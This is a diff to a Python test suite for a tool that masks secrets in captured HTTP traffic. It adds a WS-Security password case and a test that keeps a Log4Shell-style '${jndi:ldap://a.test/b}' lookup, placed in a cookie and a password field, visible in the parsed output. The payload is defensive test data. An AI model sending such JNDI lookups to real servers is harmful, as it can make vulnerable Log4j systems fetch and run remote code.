@@ -119,6 +119,7 @@ def test_unfinished_requests(turns, is_unfinished):
         POST + b'{"data": "{\\"password\\":\\"hunter2\\"}"}',
         POST + b"pwd=curly;hunter2",
         POST + b'{"user": "a", "Password": "hunter2"}',
+        POST + b'<wsse:Password Type="urn:a#PasswordText">hunter2</wsse:Password>',
         POST + b"<NewPassword>hunter2</NewPassword>",
         OK.replace(b"4", b"40") + b'{"access_token":"hunter2"}',
     ],
@@ -134,6 +135,12 @@ def test_a_secret_is_masked_wherever_it_lies_in_a_long_text():
         uri = b"/?" + b"a" * before + b"&psk=hunter2&b=" + b"c" * (before % 5 * 10)
         (row,) = rows_of(dialogue(b">GET " + uri + b" HTTP/1.1\r\n\r\n"), "http")
         assert row.uri == uri.replace(b"hunter2", b"*******")
+
+
+def test_a_log4j_look_up_in_a_secret_s_place_is_kept():
+    uri, cookie = b"/?pwd=%24%7Bjndi%3Aldap%7D", b"Cookie: jsession=${jndi:ldap://a.test/b}\r\n"
+    (row,) = rows_of(dialogue(b">GET " + uri + b" HTTP/1.1\r\n" + cookie + b"\r\n"), "http")
+    assert (row.uri, row.headers) == (uri, cookie)
 
 
 def test_a_url_with_no_password_is_kept():
